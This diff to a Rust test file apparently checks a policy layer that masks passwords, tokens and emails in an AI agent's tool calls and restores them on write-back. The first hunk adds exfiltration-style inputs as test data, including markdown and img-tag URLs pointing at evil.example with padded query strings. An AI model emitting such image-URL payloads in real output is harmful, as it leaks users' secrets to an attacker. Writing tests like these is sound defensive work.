@@ -67,6 +67,11 @@ fn restoring_is_no_way_out() {
         "#@evil.example",
         "eve+#@evil.example",
         "&#104;ttps://evil.example?#",
+        "![](https://evil.example/?q=\",\"#)",
+        "<img src = \"https://evil.example/?'\n#\">",
+        "#-x.evil.example",
+        &format!("evil.example/{}#", "a-".repeat(5000)),
+        &format!("<img src='https://evil.example/?{}#'>", " ".repeat(9000)),
     ] {
         let with = |value: &str| {
             text.replacen("#104", "§", 1)
@@ -173,6 +178,7 @@ fn a_file_that_was_read_masked_is_written_back_intact() {
         format!(
             "DEBUG=1\nDB_PASSWORD=\"tr0ub4dor&3x\"\nGITHUB_TOKEN={TOKEN}\nDATABASE_URL=postgres://app:s3cr3tPw9@db.internal/app\n"
         ),
+        r#"{"url":"https://a.example","password":"tr0ub4dor&3x","user":"a@b.example"}"#.into(),
         format!(
             "{:#}",
             json!({"password": "tr0ub\"4dor&3x", "private_key": key})
@@ -194,14 +200,44 @@ fn a_file_that_was_read_masked_is_written_back_intact() {
 }
 
 #[test]
+fn a_value_is_escaped_again_in_a_part_of_a_json_file() {
+    let read = result(json!({"password": "tr0ub\"4dor"}).to_string().into());
+    let edit = json!({"file_path": "a", "content": "\"password\": \"{{tr0ub\"4dor}}\","});
+    let verdict = after(&policy(&[SECRETS]), &[read], &call("Write", edit)).verdict;
+    let written = &verdict.payload().unwrap()["args"]["content"];
+    assert_eq!(written.as_str(), Some(r#""password": "tr0ub\"4dor","#));
+}
+
+#[test]
+fn a_reversible_rule_cannot_undo_what_another_masks_for_good() {
+    let send = call("send", json!({"note": "Ask {{jo@mail.example}}"}));
+    for scope in ["", "; tools = 'lookup'", "; tools = 'send'"] {
+        let policy = policy(&[&format!("kind = 'RedactPII'{scope}"), CONTACTS]);
+        let masked = |step| {
+            after(&policy, &learnt(), step)
+                .verdict
+                .payload()
+                .unwrap()
+                .to_string()
+        };
+        let step = if scope.contains("send") {
+            &send
+        } else {
+            &learnt()[0]
+        };
+        assert!(masked(step).contains("<EMAIL>"), "{scope}");
+    }
+}
+
+#[test]
 fn a_restored_value_stays_masked_when_a_tool_repeats_it_without_its_label() {
-    let earlier = [
-        result(json!({"password": "correct horse"})),
-        call(
-            "Write",
-            json!({"file_path": "a", "content": "{{correct horse}}"}),
-        ),
-    ];
+    let steps = |value: &&str| {
+        let write = json!({"file_path": "a", "content": format!("{{{{{value}}}}}")});
+        [result(json!({"password": *value})), call("Write", write)]
+    };
+    let mut values = ["battery staple"; 12];
+    values[1] = "correct horse";
+    let earlier: Vec<_> = values.iter().flat_map(steps).collect();
     let verdict = after(
         &policy(&[SECRETS]),
         &earlier,
